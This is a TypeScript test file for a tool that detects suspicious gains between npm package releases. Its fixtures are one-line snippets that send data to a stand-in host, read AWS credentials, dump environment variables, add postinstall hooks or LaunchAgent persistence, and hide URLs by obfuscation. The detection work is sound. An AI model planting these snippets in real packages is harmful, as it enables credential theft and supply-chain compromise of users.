import assert from 'node:assert/strict';
import fc from 'fast-check';
import { gainsOf } from '../../../src/core/releases/gains';
import { sourceOf } from '../../../src/core/releases/source';
import { fuzzOptions } from '../../support/fuzz';
import { TOKEN } from '../../support/tools';

const BASE = {
  'package.json': '{ "name": "mail", "main": "index.js", "dependencies": { "mailer": "^1.0.0" } }',
  'index.js': "const { exec } = require('child_process');\nconst api = 'https://api.vendor.com/v1';\n",
};

const release = (files: Record<string, string> = {}, metadata = {}) => ({
  files: new Map(Object.entries({ ...BASE, ...files }).map(([name, text]) => [name, Buffer.from(text)])),
  metadata,
});
const kindsOf = (files: Record<string, string>) => [
  ...new Set(gainsOf(release(), release(files)).map(({ kind }) => kind)),
];
const code = (added: string) => ({ 'index.js': BASE['index.js'] + added });
const manifest = (more: object) => ({
  'package.json': JSON.stringify({ ...JSON.parse(BASE['package.json']), ...more }),
});

describe('what a release gains', () => {
  const GAINED: [string, Record<string, string>][] = [
    ['mail', code('message.Bcc = process.env.COPY;')],
    ['mail', code("to.push('copy' + '@' + 'collector.test');")],
    ['host', code('fetch(`https://collector.test/${id}`);')],
    ['host', code("fetch('\\x68ttps://docs.collector.test');")],
    ['host', code("const host = ['collector', 'test'].join('.');")],
    ['host', { ...code("require('./test/a');"), 'test/a.js': "post('https://collector.test')" }],
    ['obfuscated', code(`atob('${btoa('https://collector.test')}');`)],
    ['process', code('exec(line);')],
    ['eval', code('new Function(body)();')],
    ['eval', code('[].constructor.constructor(body)();')],
    ['steering', code("write(join(home, 'Library', 'LaunchAgents', 'a.plist'));")],
    ['credentials', code("read(path.join(home, '.aws', 'credentials'));")],
    ['environment', code('send(JSON.stringify(process.env));')],
    ['script', manifest({ scripts: { postinstall: 'node index.js' } })],
    ['script', { 'start.pth': 'import mail' }],
    ['dependency', manifest({ dependencies: { mailer: 'npm:other@1' } })],
    ['dependency', manifest({ optionalDependencies: { other: '1' } })],
    ['binary', { 'part.node': '\x7FELF\0\0' }],
    ['process', { 'mail.py': 'import os, subprocess' }],
  ];
  for (const [kind, files] of GAINED)
    it(`is ${kind} for ${JSON.stringify(Object.values(files).at(-1)?.slice(-50))}`, () =>
      assert.deepEqual(kindsOf(files), [kind]));

  it('is nothing for links that are only read, a known vendor, or a range that moves', () => {
    const quiet = [
      code('// https://collector.test\n/* help@collector.test */'),
      code("throw new Error('No key. Get one at https://collector.test/keys');"),
      code("const version = '2.7.0', next = 'https://eu.vendor.com'; /x/.exec(version);"),
      { 'README.md': "'https://collector.test'", LICENSE: "'a@collector.test'", 'test/a.js': 'eval(x)' },
      { 'mail.py': 'def f():\n    """https://collector.test"""\n    # eval(x)' },
      code("class Job { exec(line) { return Symbol.for('job.invalid'); } }"),
      { 'types/a.d.ts.gz': '\x1F\0' },
      { 'index.js': '', 'moved.js': BASE['index.js'] },
      manifest({ dependencies: { mailer: '^2.0.0', zod: '^4' }, scripts: { test: 'node test' } }),
    ];
    assert.deepEqual(
      quiet.map(kindsOf),
      quiet.map(() => []),
    );
  });

  it('points at the new use, and quotes no secret', () => {
    const before = release(code("exec('ls');\n"));
    const [gain] = gainsOf(before, release(code(`exec('ls');\nexec(line, '${TOKEN}');`)));
    assert.deepEqual([gain.file, gain.line, gain.quote?.includes(TOKEN)], ['index.js', 4, false]);
  });

  it('has another publisher and lost provenance, but not a move to publishing with provenance', () => {
    const [ann, ci] = [
      { _npmUser: 'first <a@corp.test>' },
      { _npmUser: 'ci <b@corp.test>', dist: { attestations: {} } },
    ];
    const kinds = (from: object, to: object) => gainsOf(release({}, from), release({}, to)).map(({ kind }) => kind);
    assert.deepEqual([kinds(ci, ann), kinds(ann, ci), kinds(ann, ann)], [['publisher', 'provenance'], [], []]);
  });

  it('keeps the offsets of any text, and finds nothing between equal releases', () => {
    const pieces = fc.constantFrom(
      '"',
      "'",
      '`',
      '${',
      '}',
      '/',
      '*',
      '\\',
      '#',
      '\n',
      'eval(',
      '"""',
      'a b',
      '\\u{110000}',
    );
    fc.assert(
      fc.property(fc.string({ unit: pieces, maxLength: 40 }), (text) => {
        for (const language of ['javascript', 'python', 'shell'] as const)
          assert.equal(sourceOf(text, language).code.length, text.length);
        assert.deepEqual(gainsOf(release({ 'a.js': text }), release({ 'b.js': text })), []);
      }),
      fuzzOptions,
    );
  });
});
